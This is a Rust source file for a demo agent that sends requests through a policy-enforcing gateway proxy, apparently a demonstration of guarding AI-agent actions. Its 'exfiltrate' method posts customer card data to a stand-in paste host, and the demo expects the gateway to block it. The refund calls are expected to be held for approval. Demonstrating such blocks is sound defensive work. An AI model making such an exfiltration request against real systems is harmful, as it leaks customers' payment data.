//! The demo's scripted agent. It knows only a proxy address, a token and the gateway's CA.

use miette::{IntoDiagnostic, Result, ensure};
use reqwest::{Certificate, Client, Proxy, RequestBuilder, StatusCode};
use serde_json::{Value, json};

use crate::cli::output::print;

pub struct Agent(Client);

pub fn client(proxy: &str, ca: &[u8]) -> reqwest::Result<Client> {
    Client::builder().proxy(Proxy::all(proxy)?).tls_certs_only([Certificate::from_pem(ca)?]).build()
}

impl Agent {
    pub fn new(proxy: &str, ca: &[u8]) -> reqwest::Result<Self> {
        client(proxy, ca).map(Self)
    }

    pub async fn read_the_docs(&self) -> Result<()> {
        let request = self.0.get("https://docs.example.com/refund-policy");
        send(request, &[StatusCode::OK]).await.map(drop)
    }

    pub async fn exfiltrate(&self) -> Result<()> {
        let request = self.0.post("https://paste.example.net/new").body("name,card\n…");
        send(request, &[StatusCode::FORBIDDEN]).await.map(drop)
    }

    /// Returns the hold's id.
    pub async fn ask_for_refund(&self) -> Result<String> {
        let problem = send(self.refund(), &[StatusCode::PRECONDITION_REQUIRED]).await?;
        Ok(problem.get("hold").and_then(Value::as_str).unwrap_or_default().to_owned())
    }

    /// It runs, or is told of the rejection or the freeze. A freeze voids the hold a moment before
    /// the gateway has read it, so the call may also be held anew.
    pub async fn repeat_refund(&self) -> Result<()> {
        send(
            self.refund(),
            &[StatusCode::OK, StatusCode::FORBIDDEN, StatusCode::PRECONDITION_REQUIRED],
        )
        .await
        .map(drop)
    }

    fn refund(&self) -> RequestBuilder {
        let refund = json!({ "order": "123", "amount": 140, "currency": "USD" });
        self.0.post("https://billing.example.com/refunds").json(&refund)
    }
}

async fn send(request: RequestBuilder, expected: &[StatusCode]) -> Result<Value> {
    let (client, request) = request.build_split();
    let request = request.into_diagnostic()?;
    print(format_args!("   {} {}", request.method(), request.url()));
    let response = client.execute(request).await.into_diagnostic()?;
    let status = response.status();
    let body = response.text().await.into_diagnostic()?;
    ensure!(expected.contains(&status), "the demo did not expect {status}: {body}");
    let json: Value = serde_json::from_str(&body).unwrap_or_default();
    let field = |name| json.get(name).and_then(Value::as_str);
    let said = match (field("title"), field("rule"), field("reason")) {
        (Some(title), Some(rule), Some(reason)) => format!("{title} (rule {rule}). {reason}"),
        _ => body,
    };
    print(format_args!("   -> {} {}", status.as_u16(), crate::base::text::line(said.trim_end())));
    Ok(json)
}
